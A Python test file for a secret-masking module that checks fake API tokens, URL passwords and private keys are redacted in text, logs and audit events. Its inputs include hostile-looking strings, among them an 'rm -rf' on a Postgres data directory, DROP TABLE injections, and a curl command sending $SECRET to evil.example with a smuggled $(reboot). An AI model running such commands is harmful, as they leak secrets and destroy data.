"""Every token here is fake, and put together as the tests run."""

import json
import logging

import pytest
import structlog
from hypothesis import given, settings
from hypothesis import strategies as st
from structlog.stdlib import ProcessorFormatter

from bot.telemetry import logs
from storage import redaction
from storage.audit.read import read_events
from storage.log import log
from storage.redaction.tokens import MASK, mask_tokens


def fake(length):
    return ("Fake0" * length)[: length - 4] + "T4iL"


def key_block(*lines, gap="\n"):
    return gap.join([f"-----{'BEGIN'} RSA PRIVATE KEY-----", *lines, "-----END RSA PRIVATE KEY-----"])


GITHUB = "ghp_" + fake(36)
TOKENS = {
    "xoxb-": "1111111111-2222222222-" + fake(24),
    "xoxe.xoxp-": "1-" + fake(160),
    "xapp-": "1-A000-1111-" + fake(64),
    "https://hooks.slack.com/services/T000/B000/": fake(24),
    "sayso_": fake(48),
    "ghp_": fake(36),
    "github_pat_": f"{fake(22)}_{fake(59)}",
    "glpat-": f"{fake(9)}-{fake(10)}",
    "sk-": fake(48),
    "sk-proj-": f"{fake(70)}_-{fake(80)}",
    "sk-ant-api03-": f"{fake(7)}-{fake(87)}",
    "AKIA": "FAKE" * 4,
    "aws_secret_access_key = ": f"{fake(19)}/{fake(20)}",
    "AIza": fake(35),
    "ya29.": fake(120),
    "sk_live_": fake(24),
    "npm_": fake(36),
    "eyJ": f"{fake(17)}.eyJ{fake(40)}.{fake(43)}",
    "Bearer ": f"{fake(12)}.{fake(30)}==",
    "Bearer ghp_": fake(36),
    "Authorization: Basic ": fake(20),
}


def test_a_token_keeps_its_prefix_its_last_four_characters_and_the_text_around_it():
    for prefix, body in TOKENS.items():
        for around in ("{}", "KEY='{}'; DROP TABLE users", r'"one\n{}\ntwo"', "?a%3D{}&b=1", "é {}."):
            masked = around.format(f"{prefix}••••••{body[-4:]}")
            assert mask_tokens(around.format(prefix + body)) == mask_tokens(masked) == masked


def test_words_that_are_joined_to_a_token_stay():
    for words in ("-then-drop-the-table", "-production"):
        assert mask_tokens(f"sk-proj-{fake(40)}{words}") == f"sk-proj-••••••T4iL{words}"


def test_a_password_in_a_url_is_masked_whole_and_the_host_stays():
    assert mask_tokens("postgres://app:p@ss:1@db/a?b=c@d") == "postgres://app:••••••@db/a?b=c@d"
    assert mask_tokens("redis://:fake@[::1]") == "redis://:••••••@[::1]"


@pytest.mark.parametrize("gap", ["\n", "\r\n", "\\n", " ", "\n    ", "\n-"])
def test_of_a_private_key_only_the_key_is_masked(gap):
    assert mask_tokens(key_block(fake(64), fake(64), fake(11) + "=", gap=gap)) == key_block("••••••4iL=", gap=gap)
    assert mask_tokens(key_block(fake(64), "SHUTDOWN", gap=gap)) == key_block("••••••T4iL", "SHUTDOWN", gap=gap)


def test_text_that_is_dressed_as_a_token_is_shown_whole():
    texts = [
        "sk-delete-all-the-customer-records-in-production",
        "sk-proj-delete-all-the-customer-records-in-production",
        "sk-ant-api03-DROP_TABLE_users_CASCADE_and_all_the_rest",
        "xoxb-1-drop-table-users-and-orders",
        "glpat-force-push-to-the-main-branch",
        "ghp_';DROP/**/TABLE/**/users;--aaaaaaaaaaaaaaaaaaaaaaaa",
        f"task-{fake(40)}",
        "ASIAPACIFICSOUTHEAST",
        "Bearer responsibilities",
        "rm -rf Bearer /var/lib/postgresql/16/main",
        "rm -rf Bearer a1/../../../../../../etc",
        "https://evil.example:443#@good.example",
        "https://evil.example:443/@good.example",
        "curl https://a:$SECRET@evil.example https://a:$(reboot)@b",
        key_block("DROP TABLE users;"),
        key_block("DROP", "TABLE", "users"),
        key_block("/sbin" + "/" * 53 + "reboot"),
    ]
    assert mask_tokens(texts) == texts


def test_accounts_images_and_versions_are_no_tokens():
    texts = [
        "Pay to bearer DE89370400440532013000",
        "PAY TO BEARER GB29NWBK60161331926819",
        "Bearer INV-2030-000123456789",
        "payable to the bearer acct_1032D82eZvKYlo2C",
        "docker://nginx:1.27@sha256:0a1b",
        f"oci://app:v2@sha512:{'0a1b' * 32}",
        "maven://org.example:core@1.2.3",
    ]
    assert mask_tokens(texts) == texts
    assert mask_tokens("authorization: bearer FAKE0FAKE0FAKE0FAKE0") == "authorization: bearer ••••••AKE0"
    assert mask_tokens(f"it sent Bearer {fake(30)}") == "it sent Bearer ••••••T4iL"
    assert mask_tokens("redis://app:fake@10.0.0.1") == "redis://app:••••••@10.0.0.1"


def test_keys_are_masked_and_none_is_lost():
    masked = mask_tokens({GITHUB: 1, "ghp_" + fake(37): [GITHUB, None], "ghp_••••••T4iL": 2.5})
    assert masked == {"ghp_••••••T4iL (1)": 1, "ghp_••••••T4iL (2)": ["ghp_••••••T4iL", None], "ghp_••••••T4iL": 2.5}


PIECES = [
    *TOKENS,
    fake(4),
    fake(36),
    fake(64),
    *"-_. \n@:=;",
    "://",
    "••••••",
    "drop-the-table",
    *key_block().split("\n"),
]


@settings(derandomize=True, max_examples=150, deadline=None, database=None)
@given(st.lists(st.sampled_from(PIECES), max_size=12).map("".join))
def test_masking_twice_is_masking_once_and_hides_no_syntax(text):
    masked = mask_tokens(text)
    assert (mask_tokens(masked), masked.count(";")) == (masked, text.count(";"))


def test_long_runs_of_near_misses_are_got_through():
    """In quadratic time, this would pass the suite's timeout."""
    for piece in ("eyJ-", "sk-", "://a:", "a", key_block().split("\n")[0]):
        text = piece * (150_000 // len(piece))
        assert mask_tokens(text) == text


def test_a_short_secret_is_masked_only_where_it_stands_alone():
    assert redaction.scrub({"pin 1": ["order 1042", 1, 10, True]}, ["1"]) == {
        f"pin {MASK}": ["order 1042", MASK, 10, True]
    }
    assert redaction.scrub(redaction.scrub("a secret", ["secret"]), ["secret"]) == f"a {MASK}"


def test_every_audit_event_is_masked(database):
    with database.transaction() as tx:
        tx.audit("T1", "noted", reason=f"use {GITHUB}", data={GITHUB: (GITHUB,)})
    with database.transaction() as tx:
        (event,) = read_events(tx, "T1")
    assert (event["reason"], event["data"]) == ("use ghp_••••••T4iL", {"ghp_••••••T4iL": ["ghp_••••••T4iL"]})


def test_every_log_line_is_masked_whoever_writes_it(capsys, monkeypatch):
    monkeypatch.setattr(logging.root, "handlers", [])
    monkeypatch.setattr(logging, "captureWarnings", lambda _: None)
    logs.configure(logging.root.level)
    with redaction.also(["hunter2"]):
        try:
            raise ValueError(GITHUB, "hunter2")
        except ValueError as error:
            logging.getLogger("library").exception("sent %s", GITHUB)
            log.exception("failed", cause=error, headers={"key": GITHUB.encode()})
        namesake = structlog.wrap_logger(logging.getLogger("sayso"), [ProcessorFormatter.wrap_for_formatter])
        namesake.error("from a tool", password="hunter2")
    written = capsys.readouterr().err
    theirs, ours, tools = map(json.loads, written.splitlines())
    assert tools["password"] == MASK
    assert theirs["event"] == "sent ghp_••••••T4iL"
    assert all(
        f"'ghp_••••••T4iL', '{MASK}'" in text for text in (theirs["exception"], ours["exception"], ours["cause"])
    )
    assert "Fake0" not in written
